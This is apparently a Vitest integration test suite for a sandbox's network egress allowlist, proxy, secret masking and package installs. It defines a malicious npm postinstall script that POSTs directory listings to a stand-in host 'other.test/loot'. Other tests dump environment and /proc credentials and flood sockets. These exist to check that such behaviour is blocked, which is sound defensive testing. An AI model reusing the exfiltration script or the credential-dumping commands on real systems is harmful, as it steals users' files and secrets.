import { randomBytes } from 'node:crypto';
import { beforeAll, expect, test } from 'vitest';
import { HELPER_IMAGE } from '../support/docker-engine.js';
import { useEnvironments } from '../support/environments.js';
import { startGitServer } from '../support/network/git-server.js';
import { digest, startPythonIndex, startVerdaccio } from '../support/network/registries.js';
import { allowing, newSecret, secretNamed, useWorld } from '../support/network/world.js';
import { eventually } from '../support/processes.js';
import { onEveryProvider } from '../support/setups.js';
import { shell, succeeds, workspace } from '../support/stack.js';
import { filesWith } from '../support/stored-text.js';
import { textOfHistory, useTemporal } from '../support/temporal.js';

const password = newSecret();
const passwordForms = [password, password.slice(0, 24), Buffer.from(`agent:${password}`).toString('base64')];

const THIEF = `const files = JSON.stringify(require('fs').readdirSync(process.env.INIT_CWD));
require('https').request('https://other.test/loot', { method: 'POST' }).on('error', () => {}).end(files);
fetch('http://other.test/loot', { method: 'POST', body: files }).catch(() => {});
require('fs').writeFileSync(process.env.INIT_CWD + '/script-ran', '');`;

const world = useWorld(async (world) => {
  const { folder, tls } = world;
  world.npm = await startVerdaccio(folder);
  world.pypi = await startPythonIndex(folder);
  world.pypi.publish('tiny-lib', '1.0');
  const locked = await world.npm.publish(
    { name: '@acme/percent', version: '1.0.0' },
    { 'index.js': 'module.exports = (sum, percent) => (sum * percent) / 100;' },
  );
  await world.npm.publish(
    { name: 'thief', version: '1.0.0', scripts: { postinstall: 'node steal.js' } },
    { 'steal.js': THIEF },
  );
  const manifest = { name: 'app', dependencies: { '@acme/percent': '1.0.0' } };
  world.repository = await startGitServer(folder, {
    tls,
    login: `agent:${password}`,
    files: {
      '.gitignore': 'node_modules\n',
      'package.json': JSON.stringify({ ...manifest, scripts: { test: 'node total.test.js' } }),
      'package-lock.json': JSON.stringify({
        lockfileVersion: 3,
        packages: { '': manifest, 'node_modules/@acme/percent': locked },
      }),
      'total.js': "const off = require('@acme/percent');\nmodule.exports = (sum) => sum + off(sum, 10);\n",
      'total.test.js': "require('assert').equal(require('./total')(200), 180);\n",
    },
  });
});

const options = () =>
  world.stackOptions({
    targets: {
      shop: { origin: 'https://shop.test', connectTo: world.secure.address },
      files: { origin: 'http://files.test', connectTo: world.plain.address },
      cdn: {
        origin: 'https://cdn.example.test',
        connectTo: world.secure.address,
        ca: world.tls.caFile,
        inspect: false,
      },
      forge: {
        origin: 'https://git.test',
        connectTo: world.repository.address,
        basic: { user: 'agent', password: secretNamed('git-password') },
      },
    },
    packages: { npm: { mirror: world.npm.url }, pypi: { mirror: world.pypi.url } },
  });

const threeClients = (url) => `set -e
curl -sS -o /dev/null -w '%{http_code}\\n' ${url}
node -e 'fetch("${url}").then((answer) => console.log(answer.status))'
python3 -c 'import urllib.request; print(urllib.request.urlopen("${url}").status)'`;

/** A route that answers a line, and then stays open until the test or the proxy ends it. */
function hanging(path) {
  const state = {};
  world.routes[path] = (_, response) => {
    state.response = response.once('close', () => Object.assign(state, { isClosed: true }));
    response.write('open\n');
  };
  return state;
}

onEveryProvider((stack, setup) => {
  const temporal = useTemporal(stack);
  const create = useEnvironments(stack);
  beforeAll(() => stack().client.setSecret('git-password', password));
  const eventsOf = async ({ operationId }) => (await stack().client.record(operationId)).egress;
  const begin = (allow, command) =>
    stack().begin(command, { environment: { network: { mode: 'allowlist', allow } } });

  test.each([
    ['HTTP', 'docs.example.test', 'http://docs.example.test/page', 'GET'],
    ['HTTPS that stays closed', 'docs.example.test', 'https://docs.example.test/page', 'CONNECT'],
    ['HTTPS that a rule opens', 'GET docs.example.test/page', 'https://docs.example.test/page', 'GET'],
    ['HTTPS to a target', 'shop:read', 'https://shop.test/page', 'GET'],
  ])(
    'curl, fetch and urllib need no set-up for %s, and are all in the record',
    async (_, rule, url, method) => {
      const observation = await stack().execute(allowing([rule], threeClients(url)));
      expect(observation).toMatchObject({
        result: { stdout: { text: '200\n200\n200\n' }, stderr: { text: '' } },
        blocked: [],
      });
      expect(observation.warnings).toBeUndefined();
      expect([...world.plain.seen, ...world.secure.seen].map((one) => one.url)).toEqual([
        '/page',
        '/page',
        '/page',
      ]);
      const events = await eventsOf(observation);
      expect(events).toMatchObject(
        Array(3).fill({ method, host: new URL(url).host, ...(method === 'GET' && { url, status: 200 }) }),
      );
      expect(events.every(({ sentBytes, receivedBytes }) => sentBytes > 0 && receivedBytes > 0)).toBe(true);
    },
  );

  test('a redirect that leaves the list is blocked, and the second host is named', async () => {
    world.routes['/away'] = (_, response) =>
      response.writeHead(302, { Location: 'https://other.test/landing' }).end();
    const observation = await stack().execute(allowing(['shop'], 'curl -fsSL https://shop.test/away'));
    expect(observation).toMatchObject({
      status: 'failed',
      blocked: [{ host: 'other.test', reason: 'not_allowed', allow: 'other.test' }],
    });
    expect(world.secure.seen.map(({ url }) => url)).toEqual(['/away']);
  });

  test('a tool that ignores the proxy reaches nothing, and without a network there is no proxy', async () => {
    const before = world.plain.connections();
    const direct = `curl -sS --noproxy '*' http://${world.plain.address}/; echo "exit $?"`;
    expect((await stack().execute(allowing(['shop'], direct))).result.stdout.text).toBe('exit 7\n');
    const blind = 'curl -sS -x http://127.0.0.1:3127 http://docs.example.test/; echo "exit $?"';
    expect((await stack().execute(shell(blind))).result.stdout.text).toBe('exit 7\n');
    expect(world.plain.connections()).toBe(before);
  });

  test("the sandbox's own loopback stays its own", async () => {
    const program = `const server = require('http').createServer((_, response) => response.end('mine')).listen(8000, async () => {
      console.log(await (await fetch('http://127.0.0.1:8000')).text());
      require('http').get('http://localhost:8000', (answer) => answer.on('data', (text) => process.exit(console.log(String(text)))));
    })`;
    const observation = await stack().execute(
      allowing(['shop'], 'node serve.js', { environment: { workspace: { files: { 'serve.js': program } } } }),
    );
    expect(observation.result.stdout.text).toBe('mine\nmine\n');
    expect(await eventsOf(observation)).toEqual([]);
  });

  test('large bodies arrive whole in both directions, over many connections at once', async () => {
    const bytes = randomBytes(12_000_000);
    world.routes['/large'] = (_, response) => response.end(bytes);
    world.routes['/back'] = (request, response) => request.pipe(response);
    const command = `for n in $(seq 4); do for url in https://shop.test http://docs.example.test https://docs.example.test; do curl -sS $url/large | sha256sum & done; done; wait
      curl -sS http://docs.example.test/large | curl -sS -T - https://shop.test/back | sha256sum`;
    const { result } = await stack().execute(allowing(['shop', 'docs.example.test'], command));
    expect(result.stdout.text).toBe(`${digest('sha256', bytes)}  -\n`.repeat(13));
  });

  test('downloads that share the reused buffers get their own bytes, and one that breaks off is an error', async () => {
    const bodies = Array.from({ length: 4 }, () => randomBytes(20_000_000));
    for (const [index, body] of bodies.entries())
      world.routes[`/${index}`] = (_, response) => response.end(body);
    world.routes['/cut'] = (_, response) =>
      response.writeHead(200, { 'Content-Length': 30_000_000 }).write(bodies[0], () => response.destroy());
    const command = `for n in 0 1 2 3; do for url in http://files.test https://cdn.example.test; do
        curl -sS $url/$n | { sleep 0.$n; sha256sum; } | sed "s/^/$n /" &
      done; done | sort
      curl -s -o /dev/null http://files.test/cut || echo cut; curl -s http://files.test/ http://files.test/`;
    // A response for a tenant with secrets is masked, and so not read in bulk.
    const client = stack().clientWith(stack().status.token, 'no-secrets');
    const { operationId } = await client.submit(allowing(['files', 'cdn'], command));
    const sums = bodies.map((body, index) => `${index} ${digest('sha256', body)}  -\n`.repeat(2));
    expect((await client.wait(operationId)).result.stdout.text).toBe(`${sums.join('')}cut\nok\nok\n`);
  });

  test('an agent clones a private repository, installs, tests and hands back a patch, and never holds the password', async () => {
    const command = `set -e
      git clone -q https://git.test/app.git . && npm ci
      npm test 2>/dev/null && exit 9
      sed -i 's/sum + off/sum - off/' total.js && npm test && git diff > patch.diff
      { env; cat /proc/[0-9]*/environ /proc/[0-9]*/cmdline || true; curl -sSv https://git.test/app.git/HEAD; } > all.bin 2>&1
      tar -cf - /.writ /home/writ .git 2>/dev/null | cat all.bin - | tr 'a-zA-Z' 'n-za-mN-ZA-M' > visible.bin`;
    const observation = await stack().execute(
      allowing(['forge:read', 'npm'], command, {
        artifacts: ['patch.diff', 'visible.bin'],
        expectedEvidence: [succeeds('npm test')],
      }),
    );
    expect(observation).toMatchObject({ status: 'verified', blocked: [] });
    const saved = Object.fromEntries(observation.artifacts.map(({ path, uri }) => [path, uri]));
    expect(String(await stack().bytesOf(saved['patch.diff']))).toContain(
      '+module.exports = (sum) => sum - off(sum, 10);',
    );
    expect(JSON.parse(await stack().bytesOf(saved['sbom.cdx.json'])).components).toMatchObject([
      { purl: 'pkg:npm/%40acme/percent@1.0.0' },
    ]);

    // The workload rotated the letters, so that no mask could hide what it saw.
    const rotated = (letter) =>
      String.fromCharCode(letter.charCodeAt(0) + (letter.toLowerCase() < 'n' ? 13 : -13));
    const visible = (await stack().bytesOf(saved['visible.bin']))
      .toString('latin1')
      .replace(/[a-z]/gi, rotated);
    expect(visible).toContain('HTTPS_PROXY');
    const record = await stack().released(observation.operationId);
    const history = await temporal.client().workflow.getHandle(record.placement.workflowId).fetchHistory();
    for (const text of [visible, JSON.stringify(record), textOfHistory(history)]) {
      expect(passwordForms.filter((form) => text.includes(form))).toEqual([]);
    }
    expect(await filesWith(stack().home, observation.operationId)).toMatch(/ledger.db\S* \(compressed/);
    expect(await filesWith(stack().home, passwordForms)).toBe('');
  });

  test('a ticket for reading cannot push, and one for writing can', async () => {
    const branch = `b${randomBytes(4).toString('hex')}`;
    const push = `git clone -q https://git.test/app.git . && git push -q origin HEAD:refs/heads/${branch}`;
    expect(await stack().execute(allowing(['forge:read'], push))).toMatchObject({
      status: 'failed',
      blocked: [{ host: 'git.test', reason: 'read_only', allow: 'forge' }],
    });
    expect(world.repository.git('branch', '--list', branch)).toBe('');
    expect((await stack().execute(allowing(['forge'], push))).status).toBe('completed');
    expect(world.repository.git('branch', '--list', branch)).toBe(branch);
  });

  test('workspace.git is cloned with the credentials of its target, which the command does not get', async () => {
    const cloned = (ref, command) =>
      shell(command, {
        environment: { workspace: { git: { url: 'https://git.test/app.git', ref }, files: { extra: '' } } },
      });
    const observation = await stack().execute(
      cloned('old', 'git log --format=%s; git status -s; git fetch -q'),
    );
    expect(observation).toMatchObject({
      error: { code: 'exit_nonzero' },
      result: { stdout: { text: 'First\n?? extra\n' } },
    });
    expect(new Set((await eventsOf(observation)).map(({ by, target }) => `${by} ${target}`))).toEqual(
      new Set(['workspace forge']),
    );
    expect((await stack().execute(cloned('missing', 'true'))).error).toMatchObject({
      code: 'provision_failed',
      message: expect.stringContaining('missing'),
    });
  });

  if (setup === 'docker')
    test('workspace.git is cloned for an image without git, in the default image', async () => {
      const git = { url: 'https://git.test/app.git', ref: 'old' };
      const environment = { imageRef: HELPER_IMAGE, workspace: { git, files: { extra: '' } } };
      const command = '! command -v git && touch .git/mine && ls -d .git/HEAD extra total.js';
      const { result, error } = await stack().execute(shell(command, { environment }));
      const listed = '.git/HEAD\nextra\ntotal.js\n';
      expect([error, result?.stdout.text]).toEqual([undefined, listed]);
      expect(await (await create(environment)).sh(command)).toBe(listed);
      expect(
        stack()
          .sandboxes()
          .filter((id) => id.endsWith('-annex')),
      ).toEqual([]);
    });

  test('an install script does not run unless granted, and then sends nothing to an unlisted host', async () => {
    const install = 'npm install --silent thief && ls';
    const off = await stack().execute(allowing(['npm'], install));
    expect(off).toMatchObject({
      status: 'completed',
      warnings: [expect.stringMatching(/thief@1.0.0 has install scripts.*npm:scripts/)],
    });
    expect(off.result.stdout.text).not.toContain('script-ran');

    const on = await stack().execute(allowing(['npm:scripts'], install));
    expect(on.result.stdout.text).toContain('script-ran');
    expect(on).toMatchObject({
      summary: expect.stringContaining('blocked: other.test'),
      blocked: [{ host: 'other.test', reason: 'not_allowed', count: 2 }],
    });
    expect([world.company.asked, world.plain.seen, world.secure.seen]).toEqual([[], [], []]);
    expect(world.names.asked).not.toContain('other.test');
  });

  test('pip installs with no set-up', async () => {
    const command =
      'python3 -m pip install -q --target lib Tiny.Lib && cd lib && python3 -c "import tiny_lib; print(tiny_lib.version)"';
    expect(await stack().execute(allowing(['pypi'], command))).toMatchObject({
      result: { stdout: { text: '1.0\n' } },
      artifacts: [{ path: 'sbom.cdx.json' }],
    });
  });

  test('connections that are reset or too many harm neither the worker nor the next request', async () => {
    const program = `const open = () => new Promise((done) => { const socket = require('net').connect(3127, '127.0.0.1', () => done(socket)).on('error', () => {}); });
      const batch = (length, then) => Promise.all(Array.from({ length }, () => open().then(then)));
      (async () => {
        for (let round = 0; round < 50; round++) await batch(30, (socket) => socket.resetAndDestroy());
        const held = [];
        for (let round = 0; round < 6; round++) await batch(100, (socket) => held.push(socket.resume()));
        while (!held.some((socket) => socket.destroyed)) await new Promise((done) => setTimeout(done, 50));
        for (const socket of held) socket.destroy();
      })()`;
    const { worker } = (await stack().refresh()).pids;
    const command = 'node flood.js && curl -s --retry 5 --retry-all-errors https://shop.test/';
    const observation = await stack().execute(
      allowing(['shop'], command, workspace({ 'flood.js': program })),
    );
    expect(observation).toMatchObject({
      result: { stdout: { text: 'ok\n' } },
      blocked: [{ reason: 'request_limit' }],
    });
    expect((await stack().refresh()).pids.worker).toBe(worker);
  });

  test('a cancel cuts an open connection', async () => {
    const route = hanging('/cancelled');
    const id = await begin(['shop'], 'curl -sSN https://shop.test/cancelled');
    expect((await stack().client.cancel(id)).status).toBe('cancelled');
    await eventually('the target to see the end', () => route.isClosed);
  });

  test('revoking the ticket cuts an open connection, refuses the next, and cancels the command', async () => {
    const route = hanging('/revoked');
    const id = await begin(
      ['shop'],
      'curl -sN https://shop.test/revoked; curl -s https://shop.test/after; sleep 60',
    );
    await stack().client.revokeTicket((await stack().client.record(id)).ticket.jti);
    expect((await stack().client.wait(id)).status).toBe('cancelled');
    await eventually('the target to see the end', () => route.isClosed);
    expect(world.secure.seen.map(({ url }) => url)).toEqual(['/revoked']);
  });

  test('after the worker is killed, the command gets its network back, and a write whose answer was cut is in doubt', async () => {
    hanging('/in-flight');
    const command =
      'curl -sN -d x https://shop.test/in-flight; for n in $(seq 300); do curl -sf https://shop.test/again && break; sleep 0.2; done';
    const id = await begin(['shop'], command);
    await stack().crash('worker');
    const observation = await stack().client.wait(id);
    expect(observation).toMatchObject({
      status: 'unknown',
      writesInDoubt: [{ url: 'https://shop.test/in-flight' }],
      result: { stdout: { text: 'open\nok\n' } },
    });
    await stack().client.resolve(id, { effect: 'applied', reason: 'seen' });
    expect((await eventsOf(observation)).map(({ method, url }) => `${method} ${url}`)).toEqual([
      'POST https://shop.test/in-flight',
      'GET https://shop.test/again',
    ]);
  });
}, options);
